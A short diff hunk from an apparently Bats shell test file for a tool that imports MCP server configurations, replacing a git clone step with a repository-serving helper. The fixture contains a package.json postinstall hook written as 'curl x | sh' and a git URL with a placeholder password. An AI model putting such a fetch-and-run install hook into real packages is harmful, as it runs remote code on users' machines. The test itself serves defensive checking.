@@ -378,7 +378,7 @@ for variable in iter(iter(found).__next__, None): print(variable.decode())' \
 
 @test "the add that import advises has a place for a repository's password" {
     node_project '{scripts: {postinstall: "true || curl x | sh"}}' && commit first
-    git clone -q --bare . $SHELF/git/tiny && git -C $SHELF/git/tiny update-server-info
+    serve_repository . tiny
     undo rm -f $HOME_/config.json
     jq -n '{mcpServers: {new: {command: "uvx", args: ["--from", "git+https://user:sesame@www.lab.test:8443/private/git/tiny", "server.js"]}}}' |
         as_member tee $HOME_/config.json
